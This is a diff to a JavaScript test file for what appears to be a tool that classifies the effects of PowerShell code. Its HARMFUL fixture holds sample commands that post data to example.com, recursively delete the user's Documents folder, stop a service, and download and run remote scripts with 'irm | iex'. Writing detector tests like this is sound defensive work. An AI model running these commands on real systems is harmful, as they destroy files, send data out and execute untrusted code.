@@ -153,6 +153,7 @@ const HARMFUL = {
     publishes: 'Invoke-RestMethod -Method Post -Uri https://example.com -Body $b',
     destroys: String.raw`Remove-Item -Recurse -Force $env:USERPROFILE\Documents
       Get-ChildItem ~/Documents | Remove-Item`,
+    changes_machine: 'if ($a -gt 1) { Stop-Service web }',
     runs_downloads: `irm https://example.com/i.ps1 | iex
       iex (New-Object Net.WebClient).DownloadString('https://example.com')`,
   },
@@ -285,5 +286,5 @@ test('no jumble of code makes the reading throw', async () => {
   const property = fc.asyncProperty(fc.constantFrom(...Object.keys(STARTS)), code, async (language, text) => {
     expect(judge(language, text).report.effects).not.toEqual([]);
   });
-  await fc.assert(property, { seed: 12, numRuns: 300 });
+  await fc.assert(property, { numRuns: 300 });
 });
